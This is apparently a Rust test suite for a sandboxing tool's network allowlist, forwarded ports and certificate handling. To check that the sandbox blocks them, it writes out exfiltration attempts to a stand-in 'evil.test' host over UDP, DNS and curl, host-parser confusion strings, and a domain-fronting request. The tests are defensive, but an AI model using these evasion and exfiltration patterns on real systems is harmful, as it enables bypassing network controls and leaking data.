//! The allowlist, and forwarded ports.

use std::io::{Read, Write};
use std::net::UdpSocket;

use crate::support::net::{GOOD, Log, authority, hello, http, isolated, listen, site};
use crate::support::pty::Terminal;
use crate::support::{SECRET, eventually, finish};
use crate::{CURL, denials, raw, run, run_with};

#[test]
fn curl_git_and_python_reach_an_allowed_host_and_no_other() {
    isolated(|w| {
        let tls = authority(w);
        w.write("../site/page", "hello");
        w.host("git init -q . && git -c user.name=a -c user.email=b commit -q --allow-empty -m hello && git clone -q --bare . ../site/r && git -C ../site/r update-server-info").ok();
        let logs = [site(w, 443, Some(&tls)), site(w, 80, None)];
        let clients = [
            (format!("{CURL} @/page"), "403"),
            ("git clone -q @/r /tmp/r && git -C /tmp/r log --format=%s".into(), "403"),
            ("python3 -c 'import urllib.request as u; print(u.urlopen(\"@/page\").read().decode())'".into(), "403"),
        ];
        let flags = format!("{GOOD} --allow-host good.test:80 --resolve other.test=127.0.0.1");
        for ((line, refusal), (scheme, port)) in
            clients.iter().flat_map(|client| [(client, ("https", 443)), (client, ("http", 80))])
        {
            assert_eq!(
                run(w, &flags, &line.replace('@', &format!("{scheme}://good.test"))).ok(),
                "hello"
            );
            assert_eq!(denials(w), [""; 0]);
            run(w, &flags, &line.replace('@', &format!("{scheme}://other.test"))).denied(refusal);
            assert_eq!(denials(w), [format!("other.test:{port} host_not_allowed")]);
        }
        assert!(logs.iter().flat_map(Log::entries).all(|head| head.contains("good.test")));
    });
}

#[test]
fn the_port_is_443_unless_given_and_a_wildcard_covers_names_under_it() {
    isolated(|w| {
        http(8443, Some(&authority(w)), hello);
        run(w, GOOD, &format!("{CURL} https://good.test:8443")).denied("403");
        run(w, GOOD, &format!("{CURL} http://good.test")).denied("403");
        let policy = w.policy(r#""network": {"allow": ["*.cdn.test:8443"], "resolve": {"a.cdn.test": "127.0.0.1"}, "ca": ["${POLICY_DIR}/../ca.pem"]}"#);
        assert_eq!(run(w, &policy, &format!("{CURL} https://A.cdn.test:8443")).ok(), "hello");
        run(w, &policy, &format!("{CURL} https://cdn.test:8443")).denied("403");
    });
}

/// Answers every query for an IPv4 address with 127.0.0.1.
pub fn name_server() -> Log {
    let (socket, log) = (UdpSocket::bind("127.0.0.1:53").unwrap(), Log::default());
    let queries = log.clone();
    std::thread::spawn(move || {
        let mut query = [0; 512];
        while let Ok((length, client)) = socket.recv_from(&mut query) {
            let (mut answer, is_v4) = (query[..length].to_vec(), query[length - 3] == 1);
            queries.add(String::from_utf8_lossy(&answer[12..]).into());
            (answer[2], answer[3], answer[7]) = (0x81, 0x80, is_v4.into());
            answer.extend(
                [0xc0, 12, 0, 1, 0, 1, 0, 0, 0, 0, 0, 4, 127, 0, 0, 1].iter().filter(|_| is_v4),
            );
            socket.send_to(&answer, client).unwrap();
        }
    });
    log
}

#[test]
fn a_name_that_resolves_inward_is_refused_unless_its_address_is_named() {
    isolated(|w| {
        let (queries, requests) = (name_server(), http(443, Some(&authority(w)), hello));
        let (flags, line) =
            ("--allow-host good.test --ca-cert ../ca.pem", format!("{CURL} https://good.test"));
        run(w, flags, &line).denied("403");
        assert_eq!(
            (denials(w), requests.entries().len()),
            (vec!["good.test:443 private_address".into()], 0)
        );
        assert_eq!(w.json("../report")["denials"][0]["fix"], "--resolve good.test=127.0.0.1");
        assert!(!queries.entries().is_empty());
        assert_eq!(run(w, &format!("{flags} --allow-host 127.0.0.1"), &line).ok(), "hello");
        assert_eq!(
            run(
                w,
                "--allow-host 127.0.0.1 --ca-cert ../ca.pem",
                &format!("{CURL} https://127.0.0.1")
            )
            .ok(),
            "hello"
        );
    });
}

#[test]
fn direct_connections_udp_and_dns_go_nowhere() {
    isolated(|w| {
        let (queries, requests) = (name_server(), http(443, Some(&authority(w)), hello));
        let direct = format!("{CURL} --noproxy '*' --cacert ../ca.pem https://127.0.0.1");
        run(w, &format!("{GOOD} --read ../ca.pem"), &direct).denied("connect");
        assert_eq!(run(w, GOOD, &format!("echo data > /dev/udp/127.0.0.1/53; {CURL} https://data.evil.test; getent hosts data.evil.test")).code, 2);
        assert_eq!((queries.entries().len(), requests.entries().len()), (0, 0));
        w.host(&format!("{direct} && getent hosts data.evil.test")).ok();
    });
}

#[test]
fn a_tunnels_server_name_must_be_allowed() {
    isolated(|w| {
        let requests = http(443, Some(&authority(w)), hello);
        let fronted =
            format!("{CURL} --connect-to other.test:443:good.test:443 https://other.test");
        run(w, GOOD, &fronted).denied("curl");
        assert_eq!(
            (denials(w), requests.entries().len()),
            (vec!["good.test:443 server_name".into()], 0)
        );
        assert_eq!(run(w, &format!("{GOOD} --allow-host other.test"), &fronted).ok(), "hello");
    });
}

#[test]
fn a_handshake_is_checked_however_it_is_cut_and_before_any_byte_is_sent() {
    isolated(|w| {
        for port in [443, 8443] {
            listen(port, |mut socket| {
                _ = socket.read(&mut [0]).map(|length| socket.write(&b"y"[..length]))
            });
        }
        let code = "import ssl\n\
            def hello(name):\n  c = ssl.create_default_context(); c.check_hostname = False; out = ssl.MemoryBIO()\n  try: c.wrap_bio(ssl.MemoryBIO(), out, server_hostname=name).do_handshake()\n  except ssl.SSLWantReadError: return out.read()\n\
            def records(h): return [h[:3] + len(h[i:i+90]).to_bytes(2, 'big') + h[i:i+90] for i in range(5, len(h), 90)]\n\
            def passes(port, parts):\n  s = tunnel(b'good.test:%d' % port)\n  try:\n    for part in parts: s.sendall(part); time.sleep(0.01)\n    return s.recv(1) == b'y'\n  except OSError: return False\n\
            for port in 443, 8443:\n  tries = [records(hello('good.test')), records(hello('other.test')), [hello(None)], [b'\\x15\\3\\1\\0\\2\\1\\x5a' + hello('other.test')], [b'SSH-2.0-x\\r\\n']]\n  print(*(int(passes(port, parts)) for parts in tries))";
        assert_eq!(
            raw(
                w,
                "--allow-host good.test --allow-host good.test:8443 --resolve good.test=127.0.0.1",
                code
            )
            .ok(),
            "1 0 0 0 0\n1 0 0 0 1"
        );
    });
}

#[test]
fn names_that_parsers_read_differently_are_refused() {
    isolated(|w| {
        let requests = http(80, None, hello);
        let code = "for host in b'evil.test\\0.good.test', b'evil.test%00.good.test', b'good.test@evil.test', b'evil.test@good.test', b'127.1', b'good.test.evil.test', b'good.test':\n  \
            print(ask(b'CONNECT %s:80 HTTP/1.1\\r\\n\\r\\n' % host), ask(b'GET http://%s/ HTTP/1.1\\r\\nHost: evil.test\\r\\n\\r\\n' % host))";
        let statuses = raw(
            w,
            "--allow-host good.test:80 --allow-host *.good.test:80 --resolve good.test=127.0.0.1",
            code,
        )
        .ok();
        assert_eq!(statuses, format!("{}403 403\n200 200", "400 400\n".repeat(5)));
        assert!(
            matches!(&requests.entries()[..], [only] if only.contains("host: good.test") && !only.contains("evil"))
        );
    });
}

#[test]
fn each_request_on_a_kept_connection_is_decided_anew() {
    isolated(|w| {
        http(80, None, hello);
        let code = "s = door(); print(*(ask(b'GET http://%s.test/ HTTP/1.1\\r\\n\\r\\n' % name, s) for name in (b'good', b'good', b'other')))";
        assert_eq!(raw(w, "--allow-host good.test:80 --resolve good.test=127.0.0.1 --resolve other.test=127.0.0.1", code).ok(), "200 200 403");
    });
}

#[test]
fn only_a_forwarded_port_answers_and_the_sandboxs_own_servers_still_do() {
    isolated(|w| {
        for port in [80, 8001, 8002] {
            http(port, None, hello);
        }
        let own = "python3 -m http.server -d /tmp -b 127.0.0.1 8003 2> /dev/null > /dev/null & curl -sf --retry 9 --retry-connrefused localhost:8003 > /dev/null";
        for flags in ["--forward-port 80 --forward-port 8001".into(), w.policy(r#""network": {"allow": ["good.test"], "forward": [80, {"port": 8001, "why": "a model"}]}"#)] {
            assert_eq!(run(w, &flags, &format!("{CURL} 127.0.0.1:8001 localhost; {own}")).ok(), "hellohello");
            run(w, &flags, &format!("{CURL} 127.0.0.1:8002")).denied("connect");
        }
        assert_eq!(
            run(
                w,
                "--forward-port 8001 --allow-host 127.0.0.1:8002",
                &format!("{CURL} localhost:8001 127.0.0.1:8002")
            )
            .ok(),
            "hellohello"
        );
    });
}

#[test]
fn a_tunnel_is_exact_both_ways_and_delivers_what_was_sent_last() {
    isolated(|w| {
        let received = Log::default();
        let log = received.clone();
        listen(7, |socket| {
            _ = socket
                .try_clone()
                .map(|mut back| (back.write_all(b"hi"), std::io::copy(&mut &socket, &mut back)))
        });
        listen(9, move |mut socket| {
            std::thread::sleep(std::time::Duration::from_millis(200));
            log.add(format!("{:?}", socket.read_to_end(&mut Vec::new())));
        });
        let code = "import threading\ndata = os.urandom(20_000_001)\ns = socket.create_connection(('localhost', 7))\nassert s.recv(2) == b'hi'\n\
            threading.Thread(target=lambda: (s.sendall(data), s.send(b'!', socket.MSG_OOB), s.sendall(b'end'), s.shutdown(socket.SHUT_WR))).start()\nprint(s.makefile('rb').read() == data + b'end')\n\
            socket.create_connection(('localhost', 9)).sendall(data[:2_000_000])";
        assert_eq!(raw(w, "--forward-port 7 --forward-port 9", code).ok(), "True");
        eventually("the last bytes arrived", || !received.entries().is_empty());
        assert_eq!(received.entries(), ["Ok(2000000)"]);
    });
}

#[test]
fn nothing_listens_on_the_host_and_no_network_starts_nothing() {
    isolated(|w| {
        for (flags, threads, variables) in
            [("", "1", ""), ("--allow-host good.test --forward-port 80", "2", "HTTPS_PROXY")]
        {
            let line = "env | grep -o ^HTTPS_PROXY > variables; mv variables up; until test -e stop; do sleep 0.01; done";
            let child = w.exec(&format!("--write . {flags}"), &["sh", "-c", line]).spawn().unwrap();
            eventually("it is running", || {
                w.exists("up")
                    && w.host(&format!("ls /proc/{}/task | wc -l", child.id())).ok() == threads
            });
            assert_eq!((&*w.host("/bin/ss -Hlntux").ok(), w.read("up").trim()), ("", variables));
            w.write("stop", "");
            finish(child).ok();
            w.host("rm up stop").ok();
        }
        http(80, None, hello);
        assert_ne!(w.host("/bin/ss -Hlntux").ok(), "");
    });
}

#[test]
fn the_callers_extra_cas_are_used_and_a_private_key_beside_them_is_not_shown() {
    isolated(|w| {
        http(443, Some(&authority(w)), hello);
        let both = w.write(
            "../both.pem",
            format!(
                "-----BEGIN PRIVATE KEY-----\n{SECRET}\n-----END PRIVATE KEY-----\n{}",
                w.read("../ca.pem")
            ),
        );
        let (flags, line) = (
            "--allow-host good.test --resolve good.test=127.0.0.1",
            format!("cat /.safe-cli/*; {CURL} https://good.test"),
        );
        run(w, flags, &line).denied("certificate");
        let shown =
            run_with(w, &[("NODE_EXTRA_CA_CERTS", both.to_str().unwrap())], flags, &line).ok();
        assert!(shown.ends_with("hello") && !shown.contains(SECRET));
        run(w, &format!("{flags} --ca-cert ../outside/secret"), "true")
            .refused(&["--ca-cert", "no PEM certificate"]);
    });
}

#[test]
fn a_person_is_told_which_flag_would_allow_it_and_a_program_is_told_nothing() {
    isolated(|w| {
        let line = "curl -s https://other.test:8443; true";
        Terminal::start(w, &format!("$SAFE_CLI exec --allow-host good.test -- sh -c '{line}'"))
            .expect("--allow-host other.test:8443");
        assert_eq!(run(w, "--allow-host good.test", line).err, "");
    });
}
